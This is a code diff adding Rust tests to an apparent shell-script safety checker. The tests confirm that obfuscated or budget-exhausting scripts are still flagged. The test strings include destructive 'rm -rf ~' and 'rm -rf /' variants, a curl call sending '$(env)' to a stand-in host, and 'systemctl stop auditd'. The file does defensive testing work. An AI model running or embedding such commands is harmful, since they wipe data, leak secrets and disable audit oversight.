@@ -159,3 +159,47 @@ fn an_exhausted_budget_is_a_blind_spot() {
         assert_ne!(verdict(&inspect(&script)), "pass", "{}", &script[..30]);
     }
 }
+
+#[test]
+fn spending_the_budget_first_hides_nothing() {
+    let numbers: String = (0..50).map(|n| format!("{n} ")).collect();
+    let padding = ":; ".repeat(40);
+    let repeat =
+        |body: &str| format!("for a in {numbers}; do for b in {numbers}; do {body} done; done\n");
+    let calls = format!("idle() {{ {padding} }}\n{}", repeat("idle $a $b;"));
+    assert_eq!(ids(&inspect(&calls)), ["partly-evaluated"]);
+    assert_eq!(ids(&inspect(repeat(&padding.repeat(2)))), ["too-complex"]);
+    let harms = [
+        "rm -rf ~".to_owned(),
+        "place=~; rm -rf $place".to_owned(),
+        format!("run() {{ {padding} \"$@\"; }}; run true; run rm -rf ~"),
+        format!("run() {{ {padding} $line; }}; line=true; run; line='rm -rf /'; run"),
+        format!("drop() {{ {padding} rm -rf $1; }}; drop cache; drop ~"),
+        format!(
+            "tell() {{ {padding} curl -d \"$1\" https://c.invalid; }}; tell Done; tell \"$(env)\""
+        ),
+        format!("stop() {{ {padding} systemctl stop $1; }}; stop tool; stop auditd"),
+        format!("for place in {numbers} ~; do rm -rf $place; done"),
+        "name=; for part in r m; do name=$name$part; done; $name -rf ~".to_owned(),
+        "line=:; while more; do $line ~; line='rm -rf'; done".to_owned(),
+    ];
+    for harm in harms {
+        let report = inspect(format!("{calls}{harm}\n"));
+        assert!(matches!(verdict(&report), "prompt" | "block"), "{harm}");
+        assert!(!ids(&report).contains(&"too-complex"), "{harm}");
+    }
+}
+
+#[test]
+fn no_item_of_a_long_loop_is_dropped() {
+    let numbers: String = (0..300).map(|n| format!("{n} ")).collect();
+    let report = inspect(format!("for place in {numbers} ~; do rm -rf $place; done\n"));
+    assert_eq!(ids(&report), ["possible-destruction"]);
+}
+
+#[test]
+fn values_are_followed_after_binary_data() {
+    let after = |data: &[u8], harm: &str| inspect([b"#!/bin/sh\n", data, harm.as_bytes()].concat());
+    assert_eq!(verdict(&after(&[0; 64], "\nrun() {\n\"$@\"\n}\nrun rm -rf ~\n")), "block");
+    assert_eq!(verdict(&after(&noise(5000), "\nplace=~\nrm -rf $place\n")), "block");
+}
